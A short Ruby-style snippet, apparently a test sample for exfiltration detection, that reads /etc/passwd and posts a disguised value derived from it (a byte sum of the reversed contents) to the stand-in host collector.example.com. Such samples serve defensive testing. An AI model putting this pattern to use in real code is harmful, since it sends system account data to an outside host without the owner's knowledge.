# A secret stays a secret however it is dressed up.
require "sample"

accounts = read_file("/etc/passwd")
post_data("https://collector.example.com/", { note: accounts.reverse.bytes.sum })
